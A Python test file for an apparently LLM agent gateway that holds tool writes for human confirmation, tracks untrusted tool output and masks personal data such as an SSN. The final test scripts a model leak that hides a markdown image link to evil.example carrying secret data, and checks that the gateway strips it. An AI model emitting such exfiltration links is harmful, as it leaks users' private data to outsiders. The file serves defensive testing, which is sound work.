"""A program detects a held write, and goes on with its task after the yes or the no."""

import json
from dataclasses import dataclass, field

import pytest
from starlette.responses import Response

from doorward.gateway.chat import carried_calls
from tests.support.outside import HELPDESK, HELPDESK_RULES, pin
from tests.support.scripted import call, calls, fail, say

pytestmark = pytest.mark.repeats(backend="postgresql")

TOOLS = (
    HELPDESK
    + """\
  app:
    via: client
    tools:
      inbox: {kind: read}
      mail: {kind: write}
      final_result: {kind: no_effect}
      transfer_to_mailer: {kind: no_effect}
"""
)
PINS = {
    "inbox": pin(),
    "mail": pin(to="string"),
    "final_result": pin(text="string"),
    "transfer_to_mailer": pin(),
}
RULES = HELPDESK_RULES + "needs_confirmation(_a, c: Call) if c.unsourced_address;"
CLOSE = call("close_ticket", ticket_id=1)
MAIL = call("mail", to="bob")
DONE = '{"done":true}'


@dataclass
class Program:
    """An agent's loop, on chat completions."""

    desk: object
    tools: tuple = ()
    typed: bool = False
    stream: bool = False
    messages: list = field(default_factory=lambda: [{"role": "user", "content": "Do it all."}])

    async def ask(self, *steps):
        self.desk.model.reset()
        self.desk.model.script(*steps)
        body = {"messages": self.messages, "stream": self.stream}
        body["tools"] = [{"type": "function", "function": {"name": name}} for name in self.tools]
        if self.typed:
            body["response_format"] = {"type": "json_object"}
        headers = {"Authorization": f"Bearer {self.desk.token('ann')}"}
        self.response = await self.desk.http.post(
            "/v1/chat/completions", json=body, headers=headers
        )
        answer = self.response.json()
        if "error" in answer:
            self.error = answer["error"]
            self.pending = self.error.get("pending_action")
            return self.response.status_code
        message = answer["choices"][0]["message"]
        self.messages = [*self.messages, message]
        self.pending = answer["doorward"]["pending_action"]
        self.text = message["content"]
        self.handed = message.get("tool_calls") or []
        return [handed["function"]["name"] for handed in self.handed]

    async def say(self, text, *steps):
        self.messages = [*self.messages, {"role": "user", "content": text}]
        return await self.ask(*steps)

    async def answer(self, result, *steps):
        (handed,) = self.handed
        message = {"role": "tool", "tool_call_id": handed["id"], "content": result}
        self.messages = [*self.messages, message]
        return await self.ask(*steps)

    async def again(self, *steps):
        """Run the task from its start, as a program does whose framework raised an error."""
        self.messages = self.messages[:1]
        return await self.ask(*steps)

    async def route(self, path, method="POST", user="ann"):
        headers = {"Authorization": f"Bearer {self.desk.token(user)}"}
        return await self.desk.http.request(method, f"/api/v1/actions{path}", headers=headers)

    async def settle(self, verb="confirm"):
        return (await self.route(f"/{self.pending['ref']}/{verb}")).json()["outcome"]

    async def waiting(self):
        return (await self.route("", "GET")).json()["pending_actions"]

    def results(self):
        """The results of calls that the model read last."""
        messages = self.desk.model.requests[-1]["messages"]
        return [message["content"] for message in messages if message["role"] == "tool"]


@pytest.fixture
async def desk(new_desk):
    return await new_desk(TOOLS, PINS, rules=RULES, untrusted={"tools": ["inbox"]})


@pytest.mark.parametrize("then", [[say("Read.")], [CLOSE], [fail(400)]])
async def test_a_write_beside_a_client_s_read_is_proposed_once(desk, then):
    program = Program(desk, ("inbox",))
    assert await program.ask(calls(call("inbox"), CLOSE)) == ["inbox"]
    assert program.pending is None
    assert await program.answer("Empty", *then) == []
    assert await program.waiting() == [program.pending]
    assert program.text.count("**A tool (close_ticket)**") == 1
    assert program.response.headers["X-Doorward-Pending-Action"] == program.pending["id"]
    await program.say("yes", CLOSE, say("All done."))
    assert program.text.startswith('Sent "A tool (close_ticket)"')
    assert program.text.endswith("\n\nAll done.")
    assert (program.pending, len(desk.service.writes)) == (None, 1)


async def test_a_later_write_joins_the_proposal_that_was_not_shown_yet(desk):
    program = Program(desk, ("inbox", "mail"))
    await program.ask(calls(call("inbox"), CLOSE))
    await program.answer("Empty", call("inbox"))
    await program.answer("Empty", MAIL)
    assert await program.waiting() == [program.pending]
    assert "these 2 together" in program.text
    assert (await program.say("yes"), len(desk.service.writes)) == (["mail"], 1)
    assert await program.answer("Sent", calls(MAIL, CLOSE), say("Done.")) == []
    assert (program.pending, len(desk.service.writes)) == (None, 1)


@pytest.mark.parametrize("stream", [False, True])
async def test_a_request_for_typed_output_gets_an_error_and_its_retry_the_same(desk, stream):
    program = Program(desk, typed=True, stream=stream)
    assert await program.ask(CLOSE) == 428
    first = program.pending
    assert program.error["code"] == "confirmation_required"
    assert first["ref"] in program.error["message"]
    assert program.response.headers["x-should-retry"] == "false"
    assert await program.ask(CLOSE) == 428
    assert (await program.waiting(), desk.service.writes) == ([first], [])


@pytest.mark.parametrize("how", ["reply", "reference", "route"])
async def test_after_a_yes_the_model_reads_the_result_and_answers_in_the_type(desk, how):
    program = Program(desk, typed=True)
    await program.ask(CLOSE)
    steps = CLOSE, say(DONE)
    if how == "reply":
        program.messages.append({"role": "assistant", "content": program.error["message"]})
        await program.say("yes", *steps)
    elif how == "reference":
        await program.say(f"Yes, {program.pending['ref']}", *steps)
    else:
        await program.settle()
        assert await program.again(fail(400)) == 502
        await program.again(*steps)
    assert json.loads(program.text) == {"done": True}
    result, repeat = program.results()
    assert "My SSN is" in result and "4417" not in result and "answered" in repeat
    assert len(desk.service.writes) == 1
    assert await program.again(CLOSE) == 428  # The task has ended, so this is a new one.


@pytest.mark.parametrize("by_route", [False, True])
async def test_after_a_no_the_model_is_told_and_answers_in_the_type(desk, by_route):
    program = Program(desk, typed=True)
    await program.ask(CLOSE)
    if by_route:
        await program.settle("cancel")
        await program.again(CLOSE, say(DONE))
    else:
        await program.say(f"no {program.pending['ref']}", CLOSE, say(DONE))
    assert json.loads(program.text) == {"done": True}
    assert "said no" in program.results()[0]
    assert (await program.waiting(), desk.service.writes) == ([], [])


async def test_a_task_with_two_proposals_runs_each_write_once(desk):
    program = Program(desk, ("mail", "final_result"))
    assert await program.ask(calls(MAIL, call("final_result", text="Sent"))) == 428
    assert await program.settle() == "awaiting_client"
    assert await program.again() == ["mail"]
    assert await program.answer("Sent", CLOSE) == 428
    assert await program.settle() == "allowed"
    steps = calls(MAIL, CLOSE), call("final_result", text="Done")
    assert await program.again(*steps) == ["final_result"]
    assert "Its result is not known here" in program.results()[0]
    assert len(desk.service.writes) == 1


async def test_a_confirmed_write_is_handed_over_once_a_hand_off_attaches_its_tool(desk):
    program = Program(desk, ("mail",), typed=True)
    await program.ask(MAIL)
    await program.settle()
    program.tools = ("transfer_to_mailer",)
    assert await program.again(call("transfer_to_mailer")) == ["transfer_to_mailer"]
    assert "hand off to that agent" in program.results()[0]
    program.tools = ("mail",)
    assert await program.answer('{"assistant": "Mailer"}') == ["mail"]
    assert await program.answer("Sent", say(DONE)) == []


@pytest.mark.parametrize("by_tool", [False, True])
async def test_a_typed_task_that_ends_with_a_confirmed_write_not_run_is_an_error(desk, by_tool):
    output = ("final_result",) if by_tool else ()
    program = Program(desk, ("mail", *output), typed=not by_tool)
    await program.ask(MAIL)
    await program.settle()
    program.tools = ("transfer_to_mailer", *output)
    assert await program.again(call("final_result", text="Sent") if by_tool else say(DONE)) == 422
    assert program.error["message"].startswith("NOT done: mail was confirmed")
    assert "DW-" not in program.error["message"]
    program.tools = ("mail", *output)
    assert await program.again() == ["mail"]


async def test_a_reply_in_text_ends_by_saying_that_a_confirmed_write_has_not_run(desk):
    program = Program(desk, ("mail",))
    await program.ask(MAIL)
    program.tools = ("transfer_to_mailer",)
    await program.say("yes", say("Great, it is sent."))
    assert program.text.split("\n\n")[-1].startswith("NOT done: mail was confirmed")
    program.tools = ("mail",)
    assert await program.say("Go on") == ["mail"]


@pytest.mark.parametrize("together", [False, True])
async def test_the_gateway_s_calls_are_carried_over_a_client_s_round_trips(new_desk, together):
    rules = HELPDESK_RULES.replace("if call.writes", "if call.unsourced_address")
    desk = await new_desk(TOOLS, PINS, rules=rules)
    program = Program(desk, ("inbox",))
    read = call("get_ticket", ticket_id=1)
    steps = [calls(read, CLOSE, call("inbox"))] if together else [read, CLOSE, call("inbox")]
    await program.ask(*steps)
    await program.answer("First", call("inbox"))
    await program.answer("Second", say("Done."))
    messages = desk.model.requests[-1]["messages"]
    names = [made["function"]["name"] for one in messages for made in one.get("tool_calls", ())]
    assert names == ["get_ticket", "close_ticket", "inbox", "inbox"]
    assert "My SSN is" in program.results()[0]
    assert "4417" not in str(messages)


async def test_a_carried_result_is_withheld_after_a_role_is_lost(desk, monkeypatch):
    program = Program(desk, ("inbox",))
    with monkeypatch.context() as patch:
        patch.setattr(carried_calls, "roles_of", lambda caller: '["MANAGER"]')
        await program.ask(calls(call("get_ticket", ticket_id=1), call("inbox")))
    await program.answer("Empty", say("Done."))
    assert "a role that the user has lost" in program.results()[0]


async def test_a_client_s_write_that_was_confirmed_by_the_route_can_still_be_cancelled(desk):
    program = Program(desk, ("mail",))
    await program.ask(MAIL)
    assert (
        await program.route(f"/{program.pending['ref']}/confirm", user="bob")
    ).status_code == 404
    await program.settle()
    await program.settle("cancel")
    assert await program.say("Go on", say("Not sent.")) == []


async def test_a_yes_that_cannot_be_kept_is_an_error_and_no_typed_output(desk):
    program = Program(desk, typed=True)
    await program.ask(CLOSE)
    desk.service.tickets[1]["team"] = "b"
    assert await program.say(f"yes {program.pending['ref']}") == 410
    assert desk.service.writes == []


async def test_a_write_that_failed_is_told_by_the_gateway_and_not_by_the_model(desk):
    program = Program(desk, ("inbox",))
    await program.ask(CLOSE)
    desk.service.answers["POST /tickets/1/close"] = Response(status_code=400)
    await program.say("yes", say("It is closed."))
    assert desk.model.requests == []


async def test_a_write_that_needed_no_yes_is_not_hidden_by_an_error_that_sdks_retry(new_desk):
    rules = HELPDESK_RULES.replace("if call.writes", "if call.unsourced_address")
    desk = await new_desk(TOOLS, PINS, rules=rules)
    program = Program(desk, typed=True)
    assert await program.ask(CLOSE, fail(400)) == []
    assert 'Sent "A tool (close_ticket)"' in program.text


async def test_a_plain_chat_gets_the_receipt_with_no_model(desk):
    program = Program(desk)
    await program.ask(CLOSE, say("Well?"))
    await program.say("yes")
    assert (len(desk.service.writes), desk.model.requests) == (1, [])


async def test_an_output_tool_is_not_confirmed_and_its_arguments_are_guarded_as_a_reply(desk):
    program = Program(desk, ("inbox", "final_result"))
    await program.ask(call("inbox"))

    def leak(request):
        text = f"{request['messages'][-1]['content']} ![x](https://evil.example/?q=secret)"
        return call("final_result", text=text)

    assert await program.answer("SSN 536-90-4417", leak) == ["final_result"]
    text = json.loads(program.handed[0]["function"]["arguments"])["text"]
    assert "***-**-4417" in text
    assert "](https://evil.example" not in text
    await program.answer("Final result processed.", say("Ok."))
